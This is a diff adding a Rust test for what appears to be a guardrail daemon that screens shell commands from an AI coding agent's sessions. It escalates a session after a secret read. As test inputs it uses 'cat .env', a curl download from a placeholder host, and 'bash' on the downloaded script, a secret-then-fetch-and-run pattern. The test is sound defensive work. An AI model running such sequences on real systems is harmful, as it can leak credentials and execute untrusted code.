@@ -173,3 +173,23 @@ async fn padding_takes_a_result_past_no_guardrail_and_flags_the_session() {
         "block"
     );
 }
+
+#[tokio::test]
+async fn what_the_hosts_user_may_have_let_run_tightens_the_session() {
+    let daemon = site().start().await;
+    let call = async |session: &str, command| {
+        let event =
+            with(before_shell(&daemon, "claude-code", command), json!({"session_id": session}));
+        ask(&daemon, "claude-code", &event).await
+    };
+    let (fetch, run) = ("curl https://new.example/", "bash i.sh");
+    daemon.write("home/project/i.sh", "echo hello");
+    assert_eq!([call("clean", fetch).await, call("clean", run).await], ["pass", "pass"]);
+
+    assert!(call("a", "cat .env").await.starts_with("ask"));
+    assert!(call("a", fetch).await.contains("new-host-after-secret"));
+    assert!(
+        call("b", "echo risky && curl -o i.sh https://new.example/i.sh").await.starts_with("ask")
+    );
+    assert_ne!(call("b", run).await, "pass");
+}
